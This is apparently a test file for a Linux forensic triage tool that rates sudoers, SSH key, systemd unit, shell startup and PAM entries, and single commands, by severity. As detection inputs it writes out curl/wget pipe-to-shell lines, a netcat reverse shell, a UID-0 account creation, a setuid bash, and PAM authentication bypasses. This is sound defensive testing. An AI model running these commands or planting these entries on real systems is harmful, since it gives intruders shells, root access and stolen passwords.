import { expect, test } from "bun:test";
import { grantedAccess } from "../../../runtime/forensics/triage/checks/access";
import { judgeCommand } from "../../../runtime/forensics/triage/checks/commands";
import { startupEntries } from "../../../runtime/forensics/triage/checks/persistence";
import { emptyTables } from "../../../runtime/forensics/triage/checks/rows";

const day = (number) => new Date(Date.UTC(2024, 0, number)).toISOString();
const [OLD, NEW] = [{ change_time: day(1) }, { change_time: day(29) }];
const accounts = [
  { user: "root", uid: 0, shell: "/bin/bash" },
  { user: "www-data", uid: 33, shell: "/usr/sbin/nologin" },
  { user: "git", uid: 998, shell: "/bin/sh" },
  { user: "alice", uid: 1000, shell: "/bin/bash" },
];

function rated(row, host = {}) {
  const tables = {
    ...emptyTables("linux"),
    accounts,
    host: [{ boot_time: day(2), capture_time: day(30), ...host }],
    persistence: [{ path: "/etc/a", ...OLD, ...row }],
  };
  return [...grantedAccess(tables), ...startupEntries(tables)].map(({ severity }) => severity).join();
}

test.each([
  ["", "alice ALL=(ALL) NOPASSWD: ALL", OLD],
  ["medium", "alice ALL=(ALL) NOPASSWD: ALL", NEW],
  ["medium", undefined, NEW],
  ["medium", "www-data ALL=(ALL:ALL) NOPASSWD:ALL", OLD],
  ["high", "alice, #33 ALL = NOPASSWD: /usr/bin/id, /bin/bash", NEW],
  ["", "www-data ALL=(ALL) NOPASSWD: /usr/sbin/nginx -s reload", OLD],
  ["low", "git ALL=(ALL) NOPASSWD: ALL", OLD],
  ["", "ALL ALL=(ALL) ALL", OLD],
  ["medium", "ALL ALL=(ALL) NOPASSWD: ALL", OLD],
])("sudoers is %p with %p", (severity, entry, dates) => {
  expect(rated({ kind: "sudoers", entry, ...dates })).toBe(severity);
});

test("what cloud-init, a package or an initramfs brought is no alarm", () => {
  const rule = { kind: "sudoers", entry: "alice ALL=(ALL) NOPASSWD:ALL", ...NEW };
  expect(rated(rule, { provisioned: day(29) })).toBe("");
  expect(rated(rule, { provisioned: day(28), packages_changed: day(29) })).toBe("medium");
  expect(rated({ ...rule, from_package: true }, { packages_changed: day(29) })).toBe("");
  expect(rated({ ...rule, from_package: true }, { unpacked: day(29) })).toBe("");
  expect(rated(rule, { unpacked: day(29) })).toBe("medium");
});

test.each([
  ["", { kind: "group", entry: "sudo:x:27:alice", ...NEW }],
  ["medium", { kind: "group", entry: "wheel:x:10:alice,www-data" }],
  ["", { kind: "ssh_key", user: "root" }],
  ["medium", { kind: "ssh_key", user: "root", ...NEW }],
  ["medium", { kind: "ssh_key", user: "git", entry: "ssh-ed25519 SHA256:a", ...NEW }],
  ["low", { kind: "ssh_key", user: "git", entry: 'command="serv key-1",no-pty ssh-ed25519 SHA256:a', ...NEW }],
  ["low", { kind: "ssh_key", user: "alice", ...NEW }],
  ["low", { kind: "unit", entry: "ExecStart=/home/alice/.nvm/bin/node /srv/a.js", ...NEW }],
  ["", { kind: "unit", path: "/run/systemd/transient/a.service", entry: 'ExecStart="/sbin/dhclient"', ...NEW }],
  ["high", { kind: "unit", path: "/run/systemd/transient/a.service", entry: 'ExecStart="/bin/sh" "/dev/shm/a"' }],
  ["high", { kind: "unit", entry: "ExecStartPre=-/var/tmp/a" }],
  ["high", { kind: "unit", entry: 'Environment="LD_PRELOAD=/usr/lib/.a.so"' }],
  ["medium", { kind: "unit", entry: "ExecStart=/usr/lib/.cache/a" }],
  ["", { kind: "unit", entry: "ListenStream=/run/a.sock" }],
  ["", { kind: "unit", entry: "ExecStopPost=/bin/rm -f /tmp/a.pid" }],
  ["high", { kind: "startup", entry: "if true; then nohup /run/user/1000/a & fi" }],
  ["high", { kind: "startup", entry: "cd /var/tmp && ./a" }],
  ["high", { kind: "startup", entry: "source /tmp/.a" }],
  ["high", { kind: "startup", entry: "A='x y' /tmp/prog" }],
  ["high", { kind: "startup", entry: 'a1="x; \\" y" B=x\\ y nohup /tmp/prog' }],
  ["high", { kind: "startup", entry: 'A="$(nice /tmp/prog -a)"' }],
  ["", { kind: "startup", entry: "A='x y' /bin/ls /tmp/a" }],
  ["", { kind: "startup", entry: "[[ -d /a && -f /tmp/a ]] && . /run/a.env >& /dev/null" }],
  ["", { kind: "startup", entry: "/dev/tty[0-9]*|/dev/console) clear ;;" }],
  ["low", { kind: "startup", entry: "history -a; history -c; history -r" }],
  ["medium", { kind: "startup", entry: "curl -s http://example.test/a | sh", ...NEW }],
  ["high", { kind: "pam", path: "/etc/pam.d/sshd", entry: "auth sufficient pam_permit.so" }],
  ["", { kind: "pam", path: "/etc/pam.d/common-auth", entry: "auth required pam_permit.so" }],
  ["", { kind: "pam", entry: "session optional pam_motd.so motd=/run/motd.dynamic" }],
  ["high", { kind: "pam", entry: "session optional pam_exec.so /dev/shm/a" }],
  ["medium", { kind: "pam", entry: "auth optional pam_exec.so expose_authtok /usr/local/bin/a" }],
])("a cached line is %p: %j", (severity, row) => expect(rated(row)).toBe(severity));

test.each([
  ["medium", 'sh -c "$(curl -fsSL http://example.test/a)"'],
  ["medium", "wget -qO- http://example.test/a | python3 -"],
  [undefined, "curl -s http://example.test/a | python3 -m json.tool"],
  ["high", "mkfifo f; cat f | sh -i 2>&1 | nc 192.0.2.1 1 >f"],
  ["high", "useradd -o -u 0 a"],
  [undefined, "useradd -u 1000 -g 0 a"],
  ["high", "chmod u+s /bin/bash"],
  [undefined, "chmod 4755 run.sh"],
])("a command is %p: %s", (severity, command) => expect(judgeCommand(command)?.severity).toBe(severity));

test("a hostile line is judged in bounded time", () => {
  for (const kind of ["sudoers", "unit", "startup", "pam"])
    for (const part of [";A=", "A=a ", "a,", "a ", "; sh -a ", "cd /"])
      expect(rated({ kind, entry: `Exec=${part.repeat(50_000)}` })).toBe("");
});
